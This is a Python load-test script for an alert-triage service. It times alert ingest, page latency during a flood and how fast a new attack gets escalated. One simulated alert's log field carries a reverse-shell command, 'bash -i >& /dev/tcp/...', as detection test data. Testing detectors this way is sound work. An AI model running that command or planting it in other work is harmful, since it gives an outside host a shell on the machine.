"""Post alerts to a running installation, and time the ingest, the pages and a new attack's first verdict.

It starts its own server, and workers if `--redis-url` is given, on loopback with no model.
"""

import json
import socket
import subprocess
import tempfile
import time
from argparse import ArgumentParser
from collections.abc import Callable, Iterator
from concurrent.futures import ThreadPoolExecutor
from contextlib import ExitStack, contextmanager
from dataclasses import dataclass
from itertools import islice
from pathlib import Path
from statistics import median
from typing import Any

import httpx2

from aisoc.commands import WrongCall
from triage.engine.words import DAY
from triage.evaluation.benches import speed

LONGEST_WAIT = 900


@dataclass
class Client:
    """One tenant's sensor and analyst."""

    http: httpx2.Client
    sensor: str
    analyst: str

    def post(self, body: bytes, delivery: str = "") -> int:
        headers = {"Authorization": f"Bearer {self.sensor}", "Aisoc-Delivery": delivery}
        return (
            self.http.post("/api/v1/alerts", content=body, headers=headers)
            .raise_for_status()
            .json()["accepted"]
        )

    def get(self, path: str, **query: str) -> httpx2.Response:
        headers = {"Authorization": f"Bearer {self.analyst}"}
        return self.http.get(path, params=query, headers=headers).raise_for_status()

    def due(self) -> int:
        lines = self.get("/metrics").text.splitlines()
        return int(float(next(line for line in lines if line.startswith("aisoc_episodes_due{")).split()[-1]))


def add_arguments(parser: ArgumentParser) -> None:
    speed.add_arguments(parser)
    parser.add_argument("--redis-url", metavar="URL", help="a scratch Redis; the work then runs in Celery")
    parser.add_argument("--workers", type=int, default=1, help="Celery workers (1)")
    parser.add_argument("--senders", type=int, default=2, help="requests under way at once (2)")
    parser.add_argument("--batch", type=int, default=1000, help="alerts in a request (1,000)")
    parser.add_argument(
        "--receipts", action="store_true", help="give each request a delivery id, which leaves receipts"
    )
    parser.add_argument(
        "--sources", type=int, default=5000, help="addresses in the flood, an episode each (5,000)"
    )


def run(options: dict[str, Any]) -> dict[str, Any]:
    if min(options[name] for name in ("copies", "senders", "batch", "sources", "workers")) < 1:
        raise WrongCall("--copies, --senders, --batch, --sources and --workers must be 1 or more")
    if options["redis_url"] and not options["database_url"]:
        raise WrongCall("--redis-url needs --database-url")
    with tempfile.TemporaryDirectory(prefix="aisoc-live-") as scratch:
        lines = Path(scratch) / "alerts.jsonl"
        alerts = speed.write_copies(options["file"], lines, options["copies"])
        with _installation(Path(scratch) / "home", options) as (first, second):
            figures = {"alerts": alerts} | _sustained(first, lines, options)
            began = time.perf_counter()
            for client in (first, second):
                client.post(_flood(options["sources"]))
            figures["first_verdict_behind_a_flood_seconds"] = {
                "flooded_tenant": _first_verdict(first),
                "episodes_still_due": first.due() + second.due(),
                "other_flooded_tenant": _first_verdict(second),
            }
            until(lambda: not first.due() and not second.due())
            figures["flood_episodes_a_second"] = round(2 * options["sources"] / (time.perf_counter() - began))
            return figures


def _sustained(client: Client, lines: Path, options: dict[str, Any]) -> dict[str, Any]:
    with lines.open("rb") as stream:
        bodies = list(iter(lambda: b"".join(islice(stream, options["batch"])), b""))
    waits = []
    began = time.perf_counter()
    with ThreadPoolExecutor(options["senders"]) as pool:
        posts = [
            pool.submit(client.post, body, str(n) * options["receipts"]) for n, body in enumerate(bodies)
        ]
        while not posts[-1].done():
            asked = time.perf_counter()
            client.get("/api/v1/cases")
            waits.append(time.perf_counter() - asked)
            time.sleep(0.5)
        accepted = sum(post.result() for post in posts)
    posted = time.perf_counter() - began
    until(lambda: not client.due())
    return {
        "accepted_a_second": round(accepted / posted),
        "seconds_until_all_judged": round(time.perf_counter() - began, 1),
        "queue_meanwhile_ms": {"median": round(1000 * median(waits)), "worst": round(1000 * max(waits))},
    }


def _alert(seconds: float, host: str, source: str, log: str) -> bytes:
    alert = {
        "timestamp": time.strftime("%Y-%m-%dT%H:%M:%SZ", time.gmtime(seconds)),
        "rule": {"id": "100001", "level": 5, "description": "Request refused"},
        "agent": {"name": host},
        "data": {"srcip": source},
        "full_log": log,
    }
    return json.dumps(alert).encode() + b"\n"


def _flood(sources: int) -> bytes:
    """Private addresses, so that no digest absorbs them."""
    began = time.time() - 600
    addresses = (f"10.{n >> 16 & 255}.{n >> 8 & 255}.{n & 255}" for n in range(sources))
    return b"".join(
        _alert(began + 600 * n / sources, "flooded", a, "refused") for n, a in enumerate(addresses)
    )


def _first_verdict(client: Client) -> float:
    began = time.perf_counter()
    client.post(_alert(time.time(), "attacked", "192.168.0.9", "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"))
    until(lambda: client.get("/api/v1/episodes", q="192.168.0.9", disposition="escalate").json()["count"])
    return round(time.perf_counter() - began, 1)


def until(condition: Callable[[], object]) -> None:
    deadline = time.monotonic() + LONGEST_WAIT
    while not condition():
        if time.monotonic() > deadline:
            raise TimeoutError(f"the installation did not catch up in {LONGEST_WAIT} seconds")
        time.sleep(0.5)


@contextmanager
def _installation(home: Path, options: dict[str, Any]) -> Iterator[list[Client]]:
    """Yields a client for each of two tenants."""
    environment = speed.environment(home, options["database_url"]) | {"REDIS_URL": options["redis_url"] or ""}
    with socket.create_server(("127.0.0.1", 0)) as free:
        port = free.getsockname()[1]
    with ExitStack() as stack:
        http = stack.enter_context(
            httpx2.Client(base_url=f"http://127.0.0.1:{port}", timeout=300, trust_env=False)
        )
        clients = [Client(http, *_new_tenant(environment)) for _ in range(2)]
        workers = [["worker"]] * (options["workers"] if options["redis_url"] else 0)
        for command in (["serve", "--port", str(port)], *workers):
            process = subprocess.Popen([*speed.COMMAND, *command], env=environment, stdout=subprocess.DEVNULL)
            stack.enter_context(process)
            stack.callback(process.terminate)
        until(lambda: listens(port))
        # Start-up is no part of a sustained rate.
        clients[-1].post(_alert(time.time() - DAY, "idle", "10.0.0.1", "refused"))
        until(lambda: not clients[-1].due())
        yield clients


def _new_tenant(environment: dict[str, str]) -> list[str]:
    """With the starter runbooks to cite. Returns a sensor's token and an analyst's."""
    tenant = f"live-{time.time_ns()}"

    def aisoc(*arguments: str) -> str:
        command = [*speed.COMMAND, *arguments, "--tenant", tenant]
        return subprocess.check_output(command, env=environment, text=True)

    aisoc("kb", "starters")
    return [aisoc("token", "create", "--role", role).split()[-1] for role in ("sensor", "analyst")]


def listens(port: int) -> bool:
    with socket.socket() as client:
        return client.connect_ex(("127.0.0.1", port)) == 0
